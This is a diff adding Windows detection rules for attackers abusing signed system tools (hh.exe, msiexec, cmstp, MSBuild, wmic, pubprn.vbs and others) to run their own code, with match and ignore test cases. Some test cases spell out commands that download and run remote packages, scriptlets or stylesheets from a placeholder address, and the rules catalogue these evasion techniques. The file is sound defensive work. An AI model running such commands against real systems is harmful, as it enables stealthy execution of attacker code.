@@ -1,0 +1,306 @@
+title: Help file opened from a writable folder
+id: 539f28cc-9394-4cc0-b677-e2fb65889c46
+description: A compiled help file can hold script, and passes mail filters that stop programs.
+author: Lymer
+tags: [attack.stealth, attack.t1218.001]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: '\hh.exe'
+    - OriginalFileName: 'hh.exe'
+  selection:
+    CommandLine|contains:
+      - '\Users\Public\'
+      - '\AppData\Local\Temp\'
+      - '\Windows\Temp\'
+      - '\Downloads\'
+      - ':\Temp\'
+      - ':\PerfLogs\'
+      - '-decompile'
+  condition: program and selection
+falsepositives:
+  - Manuals that users download.
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\hh.exe', CommandLine: 'C:\Windows\hh.exe C:\Users\ana\Downloads\offer.chm'}
+  ignore:
+    - {Image: 'C:\Windows\hh.exe', CommandLine: 'C:\Windows\hh.exe "C:\Program Files\Example\manual.chm"'}
+---
+title: Installer package run silently from a shell
+id: 397ff9e7-4940-4066-a3df-d925d8c15a32
+description: A package can hold any script or library, and msiexec runs it under Microsoft's signature.
+author: Lymer
+tags: [attack.stealth, attack.t1218.007]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: '\msiexec.exe'
+    - OriginalFileName: 'msiexec.exe'
+  quiet:
+    CommandLine|contains|windash: ' -q'
+  origin:
+    ParentImage|endswith: ['\cmd.exe', '\powershell.exe', '\pwsh.exe', '\wscript.exe', '\cscript.exe', '\mshta.exe']
+    CommandLine|contains: [':\Users\', ':\ProgramData\', '\Windows\Temp\', ':\Temp\', ':\PerfLogs\']
+  condition: program and quiet and origin
+falsepositives:
+  - Software deployment.
+level: low
+cases:
+  match:
+    - Image: 'C:\Windows\System32\msiexec.exe'
+      CommandLine: 'msiexec /qn /i C:\Users\Public\a.msi'
+      ParentImage: 'C:\Windows\System32\cmd.exe'
+  ignore:
+    - Image: 'C:\Windows\System32\msiexec.exe'
+      CommandLine: 'msiexec /i C:\Users\ana\Downloads\a.msi'
+      ParentImage: 'C:\Windows\explorer.exe'
+---
+title: Windows Installer fetched a package from the web
+id: 73bf69ad-7ec1-4c2f-b631-e2ef8fefcb8d
+description: Msiexec downloads and runs a package, or loads a library, in one signed step.
+author: Lymer
+tags: [attack.stealth, attack.t1218.007]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: '\msiexec.exe'
+    - OriginalFileName: 'msiexec.exe'
+  selection:
+    - CommandLine|contains: ['http://', 'https://', 'ftp://']
+    - CommandLine|contains|windash: [' -y ', ' -z ']
+  condition: program and selection
+falsepositives:
+  - Software deployment.
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\msiexec.exe', CommandLine: 'msiexec /q /i http://203.0.113.9/a.msi'}
+  ignore:
+    - {Image: 'C:\Windows\System32\msiexec.exe', CommandLine: 'msiexec /i C:\Setup\a.msi'}
+---
+title: Connection manager installed a profile silently
+id: 2865a535-29bf-4499-9093-7701d75a7e6c
+description: Cmstp runs the commands in an INF file, and can do so elevated with no prompt.
+author: Lymer
+tags: [attack.stealth, attack.t1218.003]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - Image|endswith: '\cmstp.exe'
+      CommandLine|contains|windash: [' -s ', ' -au']
+    - ParentImage|endswith: '\cmstp.exe'
+      Image|endswith: ['\cmd.exe', '\powershell.exe', '\pwsh.exe', '\wscript.exe', '\cscript.exe', '\mshta.exe']
+  condition: selection
+falsepositives:
+  - Deploying old VPN profiles.
+level: high
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\cmstp.exe', CommandLine: 'cmstp /s C:\Temp\a.inf'}
+  ignore:
+    - {Image: 'C:\Windows\System32\cmstp.exe', CommandLine: 'cmstp /?'}
+---
+title: .NET installer tool ran an assembly from a writable folder
+id: b9e10d92-70ac-422e-99e3-59512719e659
+description: InstallUtil, RegAsm and RegSvcs execute code in the assembly they are given, under Microsoft's signature.
+author: Lymer
+tags: [attack.stealth, attack.t1218.004, attack.t1218.009]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: ['\installutil.exe', '\regasm.exe', '\regsvcs.exe']
+    - OriginalFileName: ['installutil.exe', 'regasm.exe', 'regsvcs.exe']
+  selection:
+    CommandLine|contains:
+      - ':\Users\'
+      - ':\ProgramData\'
+      - '\Windows\Temp\'
+      - ':\Temp\'
+      - ':\PerfLogs\'
+      - '/LogToConsole=false'
+  condition: program and selection
+falsepositives:
+  - Developers registering their own builds.
+level: medium
+cases:
+  match:
+    - Image: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\InstallUtil.exe'
+      CommandLine: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\InstallUtil.exe /U C:\Users\Public\a.dll'
+  ignore:
+    - Image: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\RegAsm.exe'
+      CommandLine: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\RegAsm.exe "C:\Program Files\Example\e.dll"'
+---
+title: Signed Windows tool made to load foreign code
+id: 058589e0-225a-4eea-aac4-8b714c3ce5d4
+description: >-
+  A little-used Windows program was given the arguments that make it run a library or command of the caller's choice.
+author: Lymer
+tags: [attack.stealth, attack.t1218]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - Image|endswith: '\odbcconf.exe'
+      CommandLine|contains: ['regsvr', '.rsp']
+    - Image|endswith: '\control.exe'
+      CommandLine|contains|all: ['.cpl', ':\']
+    - Image|endswith: '\wuauclt.exe'
+      CommandLine|contains|all: ['UpdateDeploymentProvider', ':\']
+    - Image|endswith: '\InfDefaultInstall.exe'
+      CommandLine|contains: '.inf'
+    - Image|endswith: '\Register-CimProvider.exe'
+      CommandLine|contains: '-path'
+    - Image|endswith: '\certoc.exe'
+      CommandLine|contains: '-LoadDLL'
+    - Image|endswith: '\SyncAppvPublishingServer.exe'
+      CommandLine|contains: ';'
+    - Image|endswith: '\diskshadow.exe'
+      CommandLine|contains|windash: ' -s '
+    - Image|endswith: '\rasautou.exe'
+      CommandLine|contains|all: [' -d ', ' -p ']
+    - Image|endswith: '\mmc.exe'
+      CommandLine|contains:
+        - '\Users\Public\'
+        - '\AppData\Local\Temp\'
+        - '\Windows\Temp\'
+        - '\Downloads\'
+        - ':\Temp\'
+        - ':\PerfLogs\'
+    - ParentImage|endswith: '\provlaunch.exe'
+    - CommandLine|contains:
+        - '--gpu-launcher='
+        - '--utility-cmd-prefix='
+        - '--renderer-cmd-prefix='
+        - '\Provisioning\Commands\'
+  filter_windows:
+    Image|endswith: ['\control.exe', '\wuauclt.exe']
+    CommandLine|contains: ['C:\Windows\System32\\*.cpl', 'C:\Windows\System32\UpdateDeploy']
+  condition: selection and not filter_windows
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\odbcconf.exe', CommandLine: 'odbcconf /a {regsvr C:\Temp\a.dll}'}
+  ignore:
+    - {Image: 'C:\Windows\System32\control.exe', CommandLine: 'control.exe C:\Windows\System32\timedate.cpl'}
+---
+title: Signed Windows script used to run a command
+id: 42066a56-5ad2-413a-a471-31836a661615
+description: Scripts that ship with Windows can be made to run other code under Microsoft's signature.
+author: Lymer
+tags: [attack.stealth, attack.t1216]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - CommandLine|contains|all: ['pubprn', 'script:']
+    - CommandLine|contains|all: ['SyncAppvPublishingServer.vbs', ';']
+    - CommandLine|contains|all: ['manage-bde.wsf', 'comspec']
+    - CommandLine|contains: ['CL_Invocation.ps1', 'CL_Mutexverifiers.ps1', 'CL_LoadAssembly.ps1']
+  condition: selection
+level: medium
+cases:
+  match:
+    - Image: 'C:\Windows\System32\cscript.exe'
+      CommandLine: 'cscript pubprn.vbs 127.0.0.1 script:http://203.0.113.9/a.sct'
+  ignore:
+    - {Image: 'C:\Windows\System32\cscript.exe', CommandLine: 'cscript pubprn.vbs print-01 LDAP://CN=Printers'}
+---
+title: Build tool ran code outside development
+id: d1b18580-fd74-44fc-8a07-83ddb639ad5d
+description: MSBuild and its kin compile and run the code in a project file, so a text file becomes a signed program.
+author: Lymer
+tags: [attack.stealth, attack.t1127]
+logsource: {product: windows, category: process_creation}
+detection:
+  tool:
+    - Image|endswith: ['\msbuild.exe', '\Microsoft.Workflow.Compiler.exe', '\jsc.exe', '\csi.exe', '\cdb.exe']
+    - OriginalFileName: ['msbuild.exe', 'Microsoft.Workflow.Compiler.exe', 'jsc.exe', 'csi.exe', 'cdb.exe']
+  context:
+    - CommandLine|contains:
+        - '\Users\Public\'
+        - '\AppData\Local\Temp\'
+        - '\Windows\Temp\'
+        - '\Downloads\'
+        - ':\Temp\'
+        - ':\PerfLogs\'
+        - '.xml'
+        - '.txt'
+    - ParentImage|endswith:
+        - '\wscript.exe'
+        - '\cscript.exe'
+        - '\mshta.exe'
+        - '\winword.exe'
+        - '\excel.exe'
+        - '\powerpnt.exe'
+        - '\msaccess.exe'
+        - '\mspub.exe'
+        - '\onenote.exe'
+        - '\visio.exe'
+        - '\WmiPrvSE.exe'
+    - Image|startswith: 'C:\Windows\Microsoft.NET\'
+      ParentImage|endswith: ['\cmd.exe', '\powershell.exe', '\pwsh.exe']
+  filter_studio:
+    ParentImage|startswith: ['C:\Program Files\', 'C:\Program Files (x86)\']
+    ParentImage|endswith: ['\devenv.exe', '\MSBuild.exe']
+  condition: tool and context and not filter_studio
+falsepositives:
+  - Builds by script.
+level: medium
+cases:
+  match:
+    - Image: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\MSBuild.exe'
+      CommandLine: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\MSBuild.exe C:\Users\Public\a.xml'
+  ignore:
+    - Image: 'C:\Program Files\Studio\MSBuild.exe'
+      CommandLine: '"C:\Program Files\Studio\MSBuild.exe" C:\src\app.sln'
+---
+title: Script run from an XSL stylesheet
+id: de94cf26-288c-4b00-9ecb-4ffb7b0a6307
+description: WMIC and msxsl execute the script inside a stylesheet, which may come from the web.
+author: Lymer
+tags: [attack.stealth, attack.t1220]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - Image|endswith: '\wmic.exe'
+      CommandLine|contains: ['/format:*http', '/format:*.xsl', '/format:*\\\\']
+    - Image|endswith: '\msxsl.exe'
+    - CommandLine|contains: 'msxsl*.xsl'
+  filter_builtin:
+    CommandLine|contains: '\Windows\System32\wbem\\*.xsl'
+  condition: selection and not filter_builtin
+level: high
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\wbem\wmic.exe', CommandLine: 'wmic os get /format:"http://203.0.113.9/a.xsl"'}
+  ignore:
+    - {Image: 'C:\Windows\System32\wbem\wmic.exe', CommandLine: 'wmic os get /format:list'}
+---
+title: Command run through an unlikely launcher
+id: 8c87707c-21c8-4ec7-bf45-9e2ae7ffe9f4
+description: >-
+  A Windows helper started the program, which hides the real parent and gets past limits on the command shell.
+author: Lymer
+tags: [attack.stealth, attack.t1202]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - Image|endswith: '\pcalua.exe'
+      CommandLine|contains: ' -a '
+    - Image|endswith: '\forfiles.exe'
+      CommandLine|contains|all: ['/c ', '.exe']
+    - Image|endswith: '\conhost.exe'
+      CommandLine|contains: ['--headless*cmd', '--headless*powershell', '/../']
+    - CommandLine|contains: ' -appvscript '
+    - Image|endswith: '\ssh.exe'
+      CommandLine|contains: ['ProxyCommand=*powershell', 'LocalCommand=']
+    - ParentImage|endswith: '\ftp.exe'
+      Image|endswith: '\cmd.exe'
+  condition: selection
+falsepositives:
+  - Clean-up scripts that use forfiles.
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\pcalua.exe', CommandLine: 'pcalua.exe -a C:\Temp\a.exe'}
+  ignore:
+    - {Image: 'C:\Windows\System32\forfiles.exe', CommandLine: 'forfiles /p C:\Logs /d -30'}
